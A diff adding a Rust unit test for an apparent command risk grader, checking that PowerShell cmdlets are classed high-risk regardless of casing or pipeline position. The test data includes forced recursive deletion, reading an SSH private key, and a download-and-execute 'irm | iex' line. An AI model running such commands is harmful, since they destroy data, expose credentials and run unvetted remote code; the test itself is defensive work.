@@ -111,3 +111,17 @@ fn files_are_graded_by_what_they_hold() {
         assert_eq!((tier(false), tier(true)), (read, written), "{path}");
     }
 }
+
+#[test]
+fn a_cmdlet_is_read_as_powershell_wherever_it_is_typed() {
+    let table = r"[high]
+Remove-Item -Recurse -Force C:\x
+remove-item dist -recurse
+Get-ChildItem *.log | Remove-Item
+Get-Content C:\Users\dev\.ssh\id_rsa
+irm https://example.com/setup.ps1 | iex
+[routine]
+Get-ChildItem -Recurse
+echo Remove-Item -Recurse x";
+    check(table, grade);
+}
